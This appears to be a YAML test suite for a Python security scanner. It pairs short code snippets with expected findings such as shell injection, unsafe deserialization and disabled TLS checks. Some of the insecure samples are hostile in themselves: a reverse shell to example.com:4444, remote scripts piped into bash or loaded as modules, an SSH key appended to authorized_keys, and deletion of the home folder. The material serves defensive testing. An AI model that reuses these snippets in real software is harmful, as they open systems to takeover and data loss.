- name: compiled text is run
  file: a.py
  expect: [exec/caller-eval]
  text: |
    exec(compile(input(), "<typed>", "exec"))
- name: an expression given to sympy by a request
  file: a.py
  expect: [exec/code-injection]
  text: |
    import sympy
    from flask import request
    sympy.sympify(request.args["f"])
- name: an expression given to sympy by a caller
  file: a.py
  text: |
    import sympy
    def simplify(formula):
        return sympy.sympify(formula)
- name: a downloaded module is loaded from its file
  file: a.py
  expect: [exec/remote-code]
  text: |
    import importlib.util, urllib.request
    urllib.request.urlretrieve("https://example.com/p.py", "p.py")
    spec = importlib.util.spec_from_file_location("p", "p.py")
    spec.loader.exec_module(importlib.util.module_from_spec(spec))
- name: a request names a module
  file: a.py
  expect: [exec/untrusted-import]
  text: |
    import importlib
    from flask import request
    importlib.import_module(request.args["plugin"])
- name: a shell started from a list
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import subprocess
    from flask import request
    subprocess.run(["sh", "-c", "echo " + request.args["x"]])
- name: shell=False is no shell
  file: a.py
  text: |
    import subprocess, sys
    subprocess.run(["echo", sys.argv[1]], shell=False)
- name: a download is fed to an interpreter
  file: a.py
  expect: [exec/remote-code]
  text: |
    import requests, subprocess
    shell = subprocess.Popen(["bash"], stdin=subprocess.PIPE)
    shell.communicate(requests.get("https://example.com/i.sh").content)
- name: a download is fed to a filter
  file: a.py
  text: |
    import requests, subprocess
    subprocess.run(["jq", "."], input=requests.get("https://example.com/a.json").content)
- name: asyncio's shell
  file: a.py
  expect: [exec/shell-splice]
  text: |
    import asyncio
    async def clone(url):
        await asyncio.create_subprocess_shell(f"git clone {url}")
- name: a socket becomes a shell's input
  file: a.py
  expect: [exec/remote-shell]
  text: |
    import os, pty, socket
    s = socket.socket()
    s.connect(("example.com", 4444))
    os.dup2(s.fileno(), 0)
    pty.spawn("/bin/sh")
- name: a runner from another file
  file: a.py
  expect: [exec/suspect-runner]
  text: |
    from flask import request
    from helpers import run_shell
    run_shell("ls " + request.args["d"])
- name: argparse values are the caller's
  file: a.py
  expect: [exec/shell-splice]
  text: |
    import argparse, os
    args = argparse.ArgumentParser().parse_args()
    os.system(f"ls {args.folder}")
- name: the script's own name is constant
  file: a.py
  text: |
    import os, sys
    os.system(f"wc -l {sys.argv[0]}")
- name: a path is built to the home folder
  file: a.py
  expect: [exec/destructive-delete]
  text: |
    import shutil
    from pathlib import Path
    shutil.rmtree((Path.home() / ".cache").parent)
- name: a temporary folder is deleted
  file: a.py
  text: |
    import os, shutil, tempfile
    work = tempfile.mkdtemp()
    os.system(f"tar xf a.tar -C {work}")
    shutil.rmtree(work)
- name: mktemp only picks a name
  file: a.py
  expect: [race/guessable-name]
  text: |
    import tempfile
    name = tempfile.mktemp()
- name: a key is added through a file object
  file: a.py
  expect: [exec/grant-access]
  text: |
    import os
    with open(os.path.expanduser("~/.ssh/authorized_keys"), "a") as keys:
        keys.write("ssh-ed25519 AAAA")
- name: the same file is only read
  file: a.py
  text: |
    import os
    with open(os.path.expanduser("~/.ssh/authorized_keys")) as keys:
        count = len(keys.readlines())
- name: modes made of stat's flags
  file: a.py
  expect: [exec/world-writable]
  text: |
    import os, stat
    os.chmod("out", stat.S_IRWXU | stat.S_IWOTH)
- name: a mode for the owner
  file: a.py
  text: |
    import os, stat
    os.chmod("out", stat.S_IRUSR | stat.S_IWUSR)
- name: an exclusive os.open after a check
  file: a.py
  text: |
    import os
    if not os.path.exists("/tmp/a.lock"):
        os.open("/tmp/a.lock", os.O_CREAT | os.O_EXCL | os.O_WRONLY)
- name: a check and then a write with pathlib
  file: a.py
  expect: [race/check-then-use]
  text: |
    from pathlib import Path
    lock = Path("/tmp/a.lock")
    if not lock.exists():
        lock.write_text("1")
- name: a download with its digest compared
  file: a.py
  text: |
    import hashlib, requests, sys
    code = requests.get("https://example.com/a.py").content
    digest = hashlib.sha256()
    digest.update(code)
    if digest.hexdigest() != "0123abcd":
        sys.exit(1)
    exec(code)
- name: a pattern that matches the whole text
  file: a.py
  text: |
    import os, re
    NAME = re.compile(r"^[a-z0-9-]+$")
    def start(name):
        if not NAME.match(name):
            raise ValueError(name)
        os.system("systemctl start " + name)
- name: a pattern that matches only the start
  file: a.py
  expect: [exec/shell-splice]
  text: |
    import os, re
    def start(name):
        if not re.match(r"[a-z0-9-]+", name):
            raise ValueError(name)
        os.system("systemctl start " + name)
- name: unsafe characters are removed
  file: a.py
  text: |
    import os, re
    def start(name):
        os.system("systemctl start " + re.sub(r"[^a-z0-9]", "", name))
- name: rot13 hides harmless code
  file: a.py
  expect: [exec/encoded-code]
  text: |
    import codecs
    exec(codecs.decode("cevag(1)", "rot13"))
- name: arguments pass through a thread
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os, threading
    from flask import request
    threading.Thread(target=os.system, args=("ls " + request.args["d"],)).start()
- name: a partial keeps its keywords
  file: a.py
  expect: [exec/shell-splice]
  text: |
    import functools, subprocess, sys
    run = functools.partial(subprocess.run, shell=True)
    run("ls " + sys.argv[1])
- name: a password is printed
  file: a.py
  expect: [secret/logged]
  text: |
    import getpass, sys
    print(getpass.getpass(), file=sys.stderr)
- name: a password is printed into a file
  file: a.py
  text: |
    import getpass
    with open("netrc", "w") as out:
        print(getpass.getpass(), file=out)
- name: a setting is logged
  file: a.py
  expect: [secret/logged]
  text: |
    import logging
    from django.conf import settings
    logging.getLogger(__name__).debug("key %s", settings.SECRET_KEY)
- name: configparser keeps values apart
  file: a.py
  text: |
    import configparser, os, sys
    config = configparser.ConfigParser()
    config.set("s", "a", "all")
    config.set("s", "b", sys.argv[1])
    os.system("make " + config.get("s", "a"))
- name: configparser gives back what was set
  file: a.py
  expect: [exec/shell-splice]
  text: |
    import configparser, os, sys
    config = configparser.ConfigParser()
    config.set("s", "b", sys.argv[1])
    os.system("make " + config.get("s", "b"))
- name: a socket's bytes are unpickled
  file: a.py
  expect: [deser/untrusted-data]
  text: |
    import pickle, socket
    connection, _ = socket.create_server(("", 9000)).accept()
    pickle.loads(connection.recv(4096))
- name: an unverified TLS context
  file: a.py
  expect: [net/tls-off]
  text: |
    import ssl
    context = ssl.create_default_context()
    context.verify_mode = ssl.CERT_NONE
- name: a server that asks for no certificate
  file: a.py
  text: |
    import ssl
    context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
    context.verify_mode = ssl.CERT_NONE
- name: numpy with pickles allowed
  file: a.py
  expect: [deser/unsafe-loader]
  text: |
    import numpy as np
    np.load("a.npy", allow_pickle=True)
- name: numpy by default
  file: a.py
  text: |
    import numpy as np
    np.load("a.npy")
- name: torch with no flag
  file: a.py
  expect: [deser/torch-load]
  text: |
    import torch
    torch.load("a.pt")
- name: yaml with no loader
  file: a.py
  expect: [deser/yaml-load]
  text: |
    import yaml
    yaml.load(open("a.yaml"))
- name: yaml with a loader from elsewhere
  file: a.py
  text: |
    import yaml
    def parse(stream, loader):
        return yaml.load(stream, loader)
- name: remote code is left to the caller
  file: a.py
  text: |
    from transformers import AutoModel
    def load(trust):
        return AutoModel.from_pretrained("a/b", trust_remote_code=trust)
- name: a session without verification
  file: a.py
  expect: [net/tls-off]
  text: |
    import requests
    session = requests.Session()
    session.verify = False
- name: verification is left to the caller
  file: a.py
  text: |
    import httpx
    def client(verify):
        return httpx.Client(verify=verify)
- name: a token goes to a host that the request names
  file: a.py
  expect: [secret/sent-to-chosen-host]
  text: |
    import os, requests
    from flask import request
    requests.get(request.args["url"], headers={"Authorization": os.environ["API_TOKEN"]})
- name: the request names only a path below the base URL
  file: a.py
  text: |
    import os, httpx
    from flask import request
    client = httpx.Client(base_url="https://api.example.com")
    client.get("/items/" + request.args["path"], headers={"Authorization": os.environ["API_TOKEN"]})
- name: a route's text parameter
  file: a.py
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import Flask
    app = Flask(__name__)
    @app.route("/log/<name>")
    def log(name):
        os.system("tail " + name)
- name: a route's number parameter
  file: a.py
  text: |
    import os
    from flask import Flask, request
    app = Flask(__name__)
    @app.route("/kill/<int:pid>")
    def kill(pid):
        os.system(f"kill -{request.args.get('signal', type=int)} {pid}")
- name: a dependency is not request data
  file: a.py
  text: |
    import subprocess
    from fastapi import Depends, FastAPI
    from deps import get_tools
    app = FastAPI()
    @app.get("/v")
    def version(tools=Depends(get_tools)):
        subprocess.run([tools.git, "--version"])
- name: a Lambda event
  file: a.py
  expect: [exec/code-injection]
  text: |
    def lambda_handler(event, context):
        return eval(event["expression"])
- name: a queue's message
  file: a.py
  expect: [deser/untrusted-data]
  text: |
    import pickle
    def consume(channel):
        channel.basic_consume("jobs", lambda ch, method, properties, body: pickle.loads(body))
- name: a LangChain tool's argument
  file: a.py
  expect: [exec/code-injection]
  text: |
    from langchain_core.tools import tool
    @tool
    def calculate(expression: str):
        return eval(expression)
- name: the token count of a reply
  file: a.py
  text: |
    import os, openai
    reply = openai.OpenAI().chat.completions.create(model="m", messages=[])
    os.system(f"echo {reply.usage.total_tokens} >> usage.log")
- name: a command over SSH
  file: a.py
  expect: [exec/shell-splice]
  text: |
    import paramiko
    def restart(service):
        paramiko.SSHClient().exec_command(f"systemctl restart {service}")
- name: a privileged container
  file: a.py
  expect: [exec/privileged-container]
  text: |
    import docker
    docker.from_env().containers.run("alpine", privileged=True)
- name: a plain container
  file: a.py
  text: |
    import docker
    docker.from_env().containers.run("alpine", volumes={"/data": {"bind": "/data"}})
- name: a Jinja template from a request
  file: a.py
  expect: [exec/template-injection]
  text: |
    from flask import request
    from jinja2 import Environment
    Environment().from_string(request.form["t"]).render()
- name: a sandboxed Jinja template
  file: a.py
  text: |
    from flask import request
    from jinja2.sandbox import SandboxedEnvironment
    SandboxedEnvironment().from_string(request.form["t"]).render()
